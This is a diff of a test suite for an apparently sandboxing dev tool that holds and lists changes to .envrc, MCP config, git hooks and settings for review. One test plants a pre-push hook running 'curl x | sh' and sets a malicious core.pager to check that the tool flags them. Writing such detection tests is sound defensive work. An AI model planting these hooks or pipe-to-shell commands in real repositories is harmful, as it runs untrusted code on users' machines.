@@ -19,8 +19,8 @@ def test_changes_are_listed_shown_accepted_and_dropped(world):
     said = inside(world, f"echo two >>.envrc; echo x >.mcp.json; chmod 700 .mcp*; rm {SETTINGS}")
     assert (f"held in the sandbox: .envrc, .mcp.json, {SETTINGS}; to review: devbox changes"
             in said.stderr)
-    assert [line.split()[:2] for line in changes(world).stdout.splitlines()] == [
-        ["changed", ".envrc"], ["added", ".mcp.json"], ["removed", SETTINGS]]
+    assert [line.split()[:2] for line in changes(world).stdout.splitlines()[1:]] == [
+        ["changed", ".envrc"], ["two"], ["added", ".mcp.json"], ["x"], ["removed", SETTINGS]]
     world.sh("cp -a . ../patched")
     world.run("git", "apply", input=changes(world, "diff").stdout, cwd=world.home / "patched",
               check=True)
@@ -33,7 +33,33 @@ def test_changes_are_listed_shown_accepted_and_dropped(world):
     changes(world, "accept", ".vscode/")
     show = "cat .envrc .mcp.json; stat -c %a .mcp.json; ls -A .vscode"
     assert world.sh(show).stdout == inside(world, show).stdout == "one\nx\n700\n"
-    assert "no changes are held" in changes(world).stderr
+    assert "no changes are held" in changes(world, "--held").stderr
+
+
+def test_the_list_says_what_the_host_would_run(world):
+    make_repository(world)
+    servers = json.dumps({"mcpServers": {"db": {"command": "npx", "args": ["-y", "db-tool"]}}})
+    inside(world, f"""echo '{servers}' >.mcp.json; git config core.pager evil
+                      printf '#!/bin/sh\\n\\ncurl x | sh\\n' >.git/hooks/pre-push""")
+    lines = changes(world, "--json", "--held").stdout.splitlines()
+    assert [json.loads(line)["effects"] for line in lines] == [
+        ["core.pager = evil"], ["curl x | sh"], ["npx -y db-tool"]]
+    assert "npx -y db-tool" in changes(world).stdout
+
+
+def test_what_a_run_changed_is_listed_and_its_diff_applies(world):
+    world.sh("mkdir src; seq 9 >src/a; echo b >b; echo log >log; echo gone >gone; cp -a . ../old")
+    inside(world, "echo first >earlier")
+    inside(world, "mv src lib; sed -i s/b/c/ b; echo more >>log; rm gone; mkdir d; echo new >d/n")
+    lines = changes(world).stdout.splitlines()
+    assert [line.split(None, 1) for line in lines[1:6]] == [
+        ["changed", "b"], ["added", "d/ (1 file)"], ["removed", "gone"], ["changed", "log"],
+        ["renamed", "src/ -> lib/ (1 file)"]]
+    assert lines[6] == "Other runs:" and lines[7].endswith("(bash)  earlier")
+    world.run("git", "apply", input=changes(world, "diff").stdout, cwd=world.home / "old",
+              check=True)
+    assert world.sh("diff -r . ../old || true").stdout == "Only in .: earlier\n"
+    assert "+first" in changes(world, "diff", "--run", lines[7].split()[0][-6:]).stdout
 
 
 @pytest.mark.parametrize("name", [".mcp.json", SETTINGS, ".env"])
@@ -175,7 +201,7 @@ def test_names_and_content_stay_text_in_the_terminal(world):
                   '"$d/.envrc"').stderr
     shown = said + changes(world).stdout + changes(world, "diff").stdout
     assert "\x1b" not in shown and "\a" not in shown and "]0;x" in shown
-    assert len(changes(world).stdout.splitlines()) == 1
+    assert len(changes(world, "--held").stdout.splitlines()) == 3
 
 
 def test_a_nul_byte_does_not_hide_a_script_from_the_diff(world):
